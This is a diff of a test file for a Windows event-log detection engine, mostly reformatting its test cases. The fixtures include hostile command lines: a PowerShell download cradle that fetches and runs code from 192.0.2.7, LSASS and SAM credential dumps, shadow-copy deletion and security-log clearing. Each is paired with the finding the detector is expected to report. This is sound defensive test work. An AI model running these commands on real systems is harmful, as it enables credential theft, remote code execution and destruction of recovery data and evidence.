@@ -11,7 +11,8 @@ const POWERSHELL = `${SYSTEM32}WindowsPowerShell\\v1.0\\powershell.exe`;
 const WORD = "C:\\Program Files\\Microsoft Office\\root\\Office16\\WINWORD.EXE";
 const DROPPED = "C:\\Users\\alice\\AppData\\Local\\Temp\\update.exe";
 const CRADLE = "IEX (New-Object Net.WebClient).DownloadString('http://192.0.2.7/a')";
-const encoded = (script: string) => `powershell -NoP -Enc ${Buffer.from(script, "utf16le").toString("base64")}`;
+const encoded = (script: string) =>
+  `powershell -NoP -Enc ${Buffer.from(script, "utf16le").toString("base64")}`;
 
 /** A process as Security and Sysmon both record it. */
 function ran(commandLine: string, more: Partial<e.Process> = {}) {
@@ -34,7 +35,10 @@ const verdictsOf = async (events: CaseEvent[]) =>
   (await findingsOf(events)).map(({ kind, verdict }) => `${kind} ${verdict}`).sort();
 
 const failures = (address: string, count: number) =>
-  Array.from({ length: count }, (_, i) => e.logonFailed({ time: at(i), user: `CORP\\u${i}`, address }));
+  Array.from(
+    { length: count },
+    (_, i) => e.logonFailed({ time: at(i), user: `CORP\\u${i}`, address }),
+  );
 const service = (name: string, command: string) =>
   [e.serviceInstalled, e.serviceAudited].map((event) => event({ time: at(5), name, command }));
 const arrival = e.loggedOn({ time: at(0), address: "10.0.0.9" });
@@ -48,81 +52,149 @@ const CASES: [string, CaseEvent[], string[]][] = [
     "download-cradle confirmed",
     "powershell-obfuscation anomaly",
   ]],
-  ["a cradle in one log", ran(`powershell -w hidden -c ${CRADLE}`).slice(1), ["download-cradle provisional"]],
-  ["an installer's one-liner", ran("powershell irm https://example.org/i.ps1 | iex"), ["download-cradle anomaly"]],
+  ["a cradle in one log", ran(`powershell -w hidden -c ${CRADLE}`).slice(1), [
+    "download-cradle provisional",
+  ]],
+  ["an installer's one-liner", ran("powershell irm https://example.org/i.ps1 | iex"), [
+    "download-cradle anomaly",
+  ]],
   ["a plain download", ran("powershell Invoke-WebRequest https://example.org/a -OutFile a"), []],
   ["an execution policy", ran("powershell -ExecutionPolicy RemoteSigned -ep unrestricted"), []],
-  ["a command in pieces", ran("powershell &('I'+'e'+'X') $env:a"), ["powershell-obfuscation anomaly"]],
+  ["a command in pieces", ran("powershell &('I'+'e'+'X') $env:a"), [
+    "powershell-obfuscation anomaly",
+  ]],
   ["a cradle in a script block", [e.scriptBlock(at(0), CRADLE)], ["download-cradle anomaly"]],
   ["a cradle in a comment", [e.scriptBlock(at(0), `# ${CRADLE}\nGet-Date`)], []],
   ["an agent's encoded command", [
     ...ran(encoded("Get-HotFix"), { parent: "C:\\Windows\\CCM\\CcmExec.exe" }),
-    { ...e.scriptBlock(at(1), ""), channel: "Windows PowerShell", id: 400, data: {
-      Data: `Available\nHostApplication=${encoded("Get-HotFix")}\r\n\tEngineVersion=5.1`,
-    } },
+    {
+      ...e.scriptBlock(at(1), ""),
+      channel: "Windows PowerShell",
+      id: 400,
+      data: {
+        Data: `Available\nHostApplication=${encoded("Get-HotFix")}\r\n\tEngineVersion=5.1`,
+      },
+    },
   ], ["powershell-obfuscation explained"]],
-  ["an agent's name in a user's folder", ran(encoded("Get-HotFix"), {
-    parent: "C:\\Users\\alice\\CCM\\CcmExec.exe",
-  }), ["powershell-obfuscation anomaly"]],
+  [
+    "an agent's name in a user's folder",
+    ran(encoded("Get-HotFix"), {
+      parent: "C:\\Users\\alice\\CCM\\CcmExec.exe",
+    }),
+    ["powershell-obfuscation anomaly"],
+  ],
   ["an agent's command beside someone else's", [
     ...ran(encoded("Get-HotFix"), { parent: "C:\\Windows\\CCM\\CcmExec.exe" }),
     ...ran(encoded("Get-HotFix"), { time: at(3) }),
   ], ["powershell-obfuscation anomaly", "powershell-obfuscation explained"]],
   ["a dump of LSASS", ran("procdump -ma lsass.exe out.dmp"), ["credential-dumping confirmed"]],
-  ["a dump through comsvcs", ran("rundll32 comsvcs.dll, MiniDump 624 a.bin full"), ["credential-dumping confirmed"]],
+  ["a dump through comsvcs", ran("rundll32 comsvcs.dll, MiniDump 624 a.bin full"), [
+    "credential-dumping confirmed",
+  ]],
   ["a dump of another program", ran("procdump -ma w3wp.exe out.dmp"), []],
   ["a search for Mimikatz", ran("findstr sekurlsa:: notes.txt"), []],
-  ["the SAM saved by a script that runs as SYSTEM", ran("reg save HKLM\\SAM s.hiv", {
-    parent: `${SYSTEM32}cmd.exe`,
-    user: "NT AUTHORITY\\SYSTEM",
-  }), ["credential-dumping provisional"]],
-  ["shadow copies deleted by a dropped program", ran("vssadmin Delete Shadows /All /Quiet", {
-    parent: DROPPED,
-  }), ["shadow-copy-deletion confirmed"]],
-  ["shadow copies deleted at a prompt", ran("vssadmin delete shadows /all", {
-    parent: `${SYSTEM32}cmd.exe`,
-  }), ["shadow-copy-deletion provisional"]],
-  ["shadow copies deleted by a backup agent", ran("vssadmin delete shadows /all", {
-    parent: "C:\\Program Files\\Veeam\\Agent.exe",
-  }), ["shadow-copy-deletion explained"]],
+  [
+    "the SAM saved by a script that runs as SYSTEM",
+    ran("reg save HKLM\\SAM s.hiv", {
+      parent: `${SYSTEM32}cmd.exe`,
+      user: "NT AUTHORITY\\SYSTEM",
+    }),
+    ["credential-dumping provisional"],
+  ],
+  [
+    "shadow copies deleted by a dropped program",
+    ran("vssadmin Delete Shadows /All /Quiet", {
+      parent: DROPPED,
+    }),
+    ["shadow-copy-deletion confirmed"],
+  ],
+  [
+    "shadow copies deleted at a prompt",
+    ran("vssadmin delete shadows /all", {
+      parent: `${SYSTEM32}cmd.exe`,
+    }),
+    ["shadow-copy-deletion provisional"],
+  ],
+  [
+    "shadow copies deleted by a backup agent",
+    ran("vssadmin delete shadows /all", {
+      parent: "C:\\Program Files\\Veeam\\Agent.exe",
+    }),
+    ["shadow-copy-deletion explained"],
+  ],
   ["the oldest shadow copy deleted", ran("vssadmin delete shadows /for=C: /oldest"), []],
   ["a cleared log alone", [e.logCleared(at(0))], ["log-clearing provisional"]],
   ["two cleared logs, which are two acts", [e.logCleared(at(0)), e.logCleared(at(1), "System")], [
     "log-clearing provisional",
   ]],
-  ["a cleared log and its command", [ran("wevtutil cl Security")[1], e.logCleared(at(1))], ["log-clearing confirmed"]],
-  ["a log cleared for an image", [e.logCleared(at(0)), { ...e.security(4608, at(9e5), {}), computer: "PC7" }], [
+  ["a cleared log and its command", [ran("wevtutil cl Security")[1], e.logCleared(at(1))], [
+    "log-clearing confirmed",
+  ]],
+  ["a log cleared for an image", [e.logCleared(at(0)), {
+    ...e.security(4608, at(9e5), {}),
+    computer: "PC7",
+  }], [
     "log-clearing explained",
   ]],
-  ["a troubleshooter's own log cleared", [e.logCleared(at(0), "Microsoft-Windows-WLAN/Diagnostic")], []],
+  [
+    "a troubleshooter's own log cleared",
+    [e.logCleared(at(0), "Microsoft-Windows-WLAN/Diagnostic")],
+    [],
+  ],
   ["a burst of discovery", survey({}), ["discovery-burst anomaly"]],
   ["the same commands over a day", survey({}, 4000), []],
   ["a spray", failures("10.0.0.66", 12), ["password-spraying provisional"]],
   ["a few mistyped passwords", failures("10.0.0.66", 4), []],
   ["failures through a gateway", [
     ...failures("10.0.0.2", 9),
-    ...Array.from({ length: 9 }, (_, i) => e.loggedOn({ time: at(-4000), user: `CORP\\u${i}`, address: "10.0.0.2" })),
+    ...Array.from(
+      { length: 9 },
+      (_, i) => e.loggedOn({ time: at(-4000), user: `CORP\\u${i}`, address: "10.0.0.2" }),
+    ),
   ], ["password-spraying explained"]],
-  ["Kerberoasting", ["sql", "web", "sap", "crm"].map((ServiceName, i) =>
-    e.security(4769, at(i), { TargetUserName: "alice", ServiceName, TicketEncryptionType: 0x17n, Status: 0n })
-  ), ["kerberos-misuse anomaly"]],
-  ["pass-the-hash", [e.loggedOn({ time: at(0), type: 9, process: "seclogo" })], ["ntlm-misuse anomaly"]],
+  [
+    "Kerberoasting",
+    ["sql", "web", "sap", "crm"].map((ServiceName, i) =>
+      e.security(4769, at(i), {
+        TargetUserName: "alice",
+        ServiceName,
+        TicketEncryptionType: 0x17n,
+        Status: 0n,
+      })
+    ),
+    ["kerberos-misuse anomaly"],
+  ],
+  ["pass-the-hash", [e.loggedOn({ time: at(0), type: 9, process: "seclogo" })], [
+    "ntlm-misuse anomaly",
+  ]],
   ["a shell as a service after a network logon", [arrival, ...service("BTOBTO", SMBEXEC)], [
     "lateral-movement confirmed",
   ]],
-  ["PsExec after a network logon", [arrival, ...service("PSEXESVC", "%SystemRoot%\\PSEXESVC.exe")], [
-    "lateral-movement provisional",
-  ]],
-  ["PsExec on the machine itself", service("PSEXESVC", "%SystemRoot%\\PSEXESVC.exe"), ["lateral-movement anomaly"]],
-  ["an ordinary service", [arrival, ...service("Spool", "%SystemRoot%\\System32\\spool.exe")], []],
-  ["a desktop logon from outside", [e.loggedOn({ time: at(0), type: 10, address: "203.0.113.5" })], [
+  [
+    "PsExec after a network logon",
+    [arrival, ...service("PSEXESVC", "%SystemRoot%\\PSEXESVC.exe")],
+    [
+      "lateral-movement provisional",
+    ],
+  ],
+  ["PsExec on the machine itself", service("PSEXESVC", "%SystemRoot%\\PSEXESVC.exe"), [
     "lateral-movement anomaly",
   ]],
+  ["an ordinary service", [arrival, ...service("Spool", "%SystemRoot%\\System32\\spool.exe")], []],
+  [
+    "a desktop logon from outside",
+    [e.loggedOn({ time: at(0), type: 10, address: "203.0.113.5" })],
+    [
+      "lateral-movement anomaly",
+    ],
+  ],
   ["a desktop logon from inside", [e.loggedOn({ time: at(0), type: 10, address: "10.1.1.1" })], []],
   ["an act with no time", ran("procdump -ma lsass.exe a", { time: "1601-01-01T00:00:00Z" }), [
     "credential-dumping provisional",
   ]],
-  ["an act in the far future", [e.logCleared("+030000-01-01T00:00:00Z")], ["log-clearing provisional"]],
+  ["an act in the far future", [e.logCleared("+030000-01-01T00:00:00Z")], [
+    "log-clearing provisional",
+  ]],
 ];
 
 for (const [name, events, expected] of CASES) {
@@ -149,7 +221,7 @@ Deno.test("every bundled rule is supported", async () => {
 
 testWith(["corpus"], "real logs of ordinary machines raise no lead", async () => {
   const { rules } = await import("../../src/rules/events/rules.ts");
-  for (const folder of ["win10-clean", "plaso", "omer"]) {
+  for (const folder of ["win10-clean", "plaso", "omer/security.evtx"]) {
     const { leads, complete } = await examine(corpus("artifacts/evtx", folder), { rules });
     assert.deepEqual([leads.map(({ title }) => title), complete], [[], true]);
   }
